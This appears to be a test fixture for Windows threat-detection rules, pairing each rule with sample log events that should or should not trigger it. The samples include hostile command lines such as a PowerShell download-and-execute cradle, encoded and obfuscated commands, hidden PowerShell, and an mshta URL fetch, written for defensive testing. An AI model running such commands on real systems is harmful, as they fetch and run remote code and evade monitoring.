A document started a shell or a script:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd.exe /c x', ParentImage: 'C:\Office\WINWORD.EXE'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\splwow64.exe', CommandLine: splwow64.exe 8192, ParentImage: 'C:\Office\WINWORD.EXE'}

A Windows web or database server started a shell:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd.exe /c whoami', ParentImage: 'C:\Windows\System32\w3wp.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\csc.exe', CommandLine: 'csc.exe /noconfig', ParentImage: 'C:\Windows\System32\w3wp.exe'}

A system program that starts no shells started one:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: cmd.exe, ParentImage: 'C:\Windows\System32\spoolsv.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\splwow64.exe', CommandLine: splwow64.exe, ParentImage: 'C:\Windows\System32\spoolsv.exe'}

A script host started a shell or a dropped program:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: powershell.exe -c x, ParentImage: 'C:\Windows\System32\mshta.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\conhost.exe', CommandLine: conhost.exe, ParentImage: 'C:\Windows\System32\cscript.exe'}

A script was run from a download or a temporary folder:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\wscript.exe', CommandLine: 'wscript.exe C:\Users\a\Downloads\bill.js'}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\cscript.exe', CommandLine: 'cscript.exe C:\Windows\System32\slmgr.vbs /dlv'}

A program ran from a folder that is not meant for programs:
  match:
    - {EventID: 1, Image: 'C:\Users\Public\a.exe', CommandLine: 'C:\Users\Public\a.exe'}
  miss:
    - {EventID: 1, Image: 'C:\ProgramData\Vendor\a.exe', CommandLine: 'C:\ProgramData\Vendor\a.exe'}

A program ran from a download or a temporary folder:
  match:
    - {EventID: 1, Image: 'C:\Users\a\Downloads\a.exe', CommandLine: 'C:\Users\a\Downloads\a.exe'}
  miss:
    - {EventID: 1, Image: 'C:\Tools\a.exe', CommandLine: 'C:\Tools\a.exe'}

SQL Server was set to run system commands:
  match:
    - {EventID: 15457, Channel: Application, Provider_Name: MSSQLSERVER, Data: xp_cmdshell, param3: 1}
  miss:
    - {EventID: 15457, Channel: Application, Provider_Name: MSSQLSERVER, Data: xp_cmdshell, param3: 0}

SQL Server refused or recorded a sensitive operation:
  match:
    - {EventID: 15281, Channel: Application, Provider_Name: MSSQLSERVER, Data: xp_cmdshell}
  miss:
    - {EventID: 33205, Channel: Application, Provider_Name: MSSQLSERVER, Data: 'statement:select 1'}

Defender found malware:
  match:
    - {EventID: 1116, Channel: 'Microsoft-Windows-Windows Defender/Operational', Threat Name: 'Trojan:Win32/X'}
  miss:
    - {EventID: 1001, Channel: 'Microsoft-Windows-Windows Defender/Operational'}

Defender flagged unwanted software or a risky action:
  match:
    - {EventID: 1116, Channel: 'Microsoft-Windows-Windows Defender/Operational', Threat Name: 'PUA:Win32/X'}
  miss:
    - {EventID: 1122, Channel: 'Microsoft-Windows-Windows Defender/Operational'}

PowerShell ran an encoded command:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: 'powershell.exe -NoP -enc dwBoAG8AYQBtAGkAIAAvAGEAbABsAA=='}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: powershell.exe -ExecutionPolicy RemoteSigned -File a.ps1}

PowerShell ran code that it downloaded:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: 'powershell -c "IEX (New-Object Net.WebClient).DownloadString(''http://example.com/a'')"'}
  miss:
    - {EventID: 4104, Channel: 'Microsoft-Windows-PowerShell/Operational', ScriptBlockText: 'Invoke-WebRequest http://example.com/health'}

An obfuscated command was run:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: 'powershell -c "&(''{1}{0}{3}{2}'' -f ''a'',''b'',''c'',''d'')"'}
    - {EventID: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c w^h^o^a^mi'}
  miss:
    - {EventID: 4104, Channel: 'Microsoft-Windows-PowerShell/Operational', ScriptBlockText: 'Write-Host (''{0} of {1}'' -f $a, $b)'}

PowerShell was started hidden with its checks off:
  match:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: powershell.exe -nop -w hidden -c x}
  miss:
    - {EventID: 1, Image: 'C:\Windows\System32\powershell.exe', CommandLine: 'powershell.exe -NoProfile -WindowStyle Hidden -File C:\Scripts\a.ps1'}

Functions of an attack framework ran in PowerShell:
  match:
    - {EventID: 4104, Channel: 'Microsoft-Windows-PowerShell/Operational', ScriptBlockText: Invoke-AllChecks}
  miss:
    - {EventID: 4104, Channel: 'Microsoft-Windows-PowerShell/Operational', ScriptBlockText: 'Invoke-Command -ScriptBlock {hostname}'}

PowerShell ran inside another program:
  match:
    - {EventID: 7, Image: 'C:\Windows\notepad.exe', ImageLoaded: 'C:\Windows\assembly\System.Management.Automation.ni.dll'}
  miss:
    - {EventID: 7, Image: 'C:\Windows\System32\sdiagnhost.exe', ImageLoaded: 'C:\Windows\assembly\System.Management.Automation.ni.dll'}

A pasted command was run from the Run dialog:
  match:
    - {EventID: 13, TargetObject: 'HKU\S\Explorer\RunMRU\a', Details: 'mshta https://example.com/a\1'}
  miss:
    - {EventID: 13, TargetObject: 'HKU\S\Explorer\RunMRU\a', Details: 'cmd\1'}

An Office program used WMI:
  match:
    - {EventID: 7, Image: 'C:\Office\EXCEL.EXE', ImageLoaded: 'C:\Windows\System32\wbem\wbemdisp.dll'}
  miss:
    - {EventID: 7, Image: 'C:\Office\EXCEL.EXE', ImageLoaded: 'C:\Windows\System32\ole32.dll'}

A browser was started to be controlled by another program:
  match:
    - {EventID: 1, Image: 'C:\B\chrome.exe', CommandLine: 'C:\B\chrome.exe --load-extension=C:\t\a', ParentImage: 'C:\Windows\System32\cmd.exe'}
  miss:
    - {EventID: 1, Image: 'C:\B\chrome.exe', CommandLine: 'C:\B\chrome.exe https://example.com', ParentImage: 'C:\Windows\System32\cmd.exe'}
